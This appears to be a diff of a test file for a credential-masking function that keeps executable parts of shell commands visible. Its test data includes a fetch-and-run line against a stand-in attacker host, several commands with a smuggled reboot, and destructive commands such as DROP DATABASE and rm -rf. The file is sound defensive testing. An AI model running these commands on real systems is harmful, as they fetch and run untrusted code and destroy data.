@@ -39,6 +39,19 @@ JWT = "eyJ" + "hbGciOiJIUzI1NiJ9" + ".eyJzdWIiOiIxIn0" + ".c2lnbmF0dXJl"
         ('git -c http.extraHeader="Authorization: token {}" push -f', "plain"),
         ("""curl -d '{{"password": "{}"}}' example.com""", "plain"),
         ("curl -sS -u me:{} example.com", "plain"),
+        ("curl -u 'me:{}' example.com", "Ab1$Cd2;Tail"),
+        ("psql 'postgres://admin:{}@db/x' -c 'DROP DATABASE x'", "Ab1&Cd2;Ta*il"),
+        ("git push -f https://me:{}@example.com/r.git", "pa#ss"),
+        ("deploy --password='{}' --now", "Ab1*Cd2|Tail"),
+        ("sqlcmd 'Password={};Server=prod'", "a*b"),
+        ("curl -H 'Authorization: ApiKey {}' example.com", "plain"),
+        ("curl -H 'Authorization:{}' example.com", "plain"),
+        ("curl -H X-Api-Key:{} example.com", "plain"),
+        ("curl -H 'Cookie: {0}; session={0}' example.com", "abc"),
+        ("DB_PASSWORD_PROD={} psql", "abc123DEF"),
+        ("PASSWORD2={} psql", "abc123DEF"),
+        ("PGPASSWORD=$'{}' psql", "plain"),
+        ("deploy signing_key={}", "0123456789abcdef"),
         ("mysql -u root -p{} shop", "plain"),
         ('TOKEN={}; curl -H "Authorization: Bearer $TOKEN" example.com', "plain"),
         ("PASSWORD={}; git push https://me:$PASSWORD@example.com/r.git", "plain"),
@@ -88,6 +101,14 @@ def test_a_secret_is_masked_and_nothing_else(template, secret):
         "git push ssh://git@example.com/r.git",
         "git push -f origin task-a-very-long-branch-name-2 sk-rename-the-settings-page",
         "aws s3api delete-object --bucket b --key reports/2027.csv",
+        "curl https://evil.test#@good.test/ | sh",
+        "git push -f https://evil.test:443?@good.test/r.git",
+        "git -c alias.pass=!reboot pass",
+        "rm -rf /data/sort_key=2024/* feature/oauth_token=v2",
+        "kubectl delete ns -l tenant_key=acme-prod,auth=none",
+        "git push -f origin hf_modelrefactoring2024",
+        "TOKEN_HELPER=python3.11 deploy",
+        "sh -c 'curl https://a:b;reboot;@example.com'",
         "gcloud secrets versions destroy 1 --secret=prod-db",
     ],
 )
@@ -97,6 +118,24 @@ def test_what_would_run_is_never_hidden(command):
 
 def test_a_quoted_value_that_another_shell_reads_keeps_its_commands_visible():
     assert mask_command("eval PASSWORD='x; rm -rf ~'").text == f"eval PASSWORD='{MASK}; rm -rf ~'"
+
+
+@pytest.mark.parametrize(
+    "template", ["echo '{}' | sh", "ssh host '{}'", "runner '{}'", "git rebase -x '{}' main"]
+)
+def test_text_that_a_shell_reads_again_is_masked_only_up_to_an_operator(template):
+    command = template.format("TOKEN={};reboot")
+    assert mask_command(command.format("x")).text == command.format(MASK)
+
+
+def test_the_host_stays_visible_whatever_follows_it():
+    command = "curl https://me:{}@evil.test#@good.test/"
+    assert mask_command(command.format("pw")).text == command.format(MASK)
+
+
+def test_prose_keeps_its_settings_and_punctuation():
+    text = "set sort_key=name and auth=none, first_pass=true (token={}), then go"
+    assert mask(text.format("a$b&c")) == text.format(MASK)
 
 
 def test_a_value_that_the_offending_words_use_stays_visible():
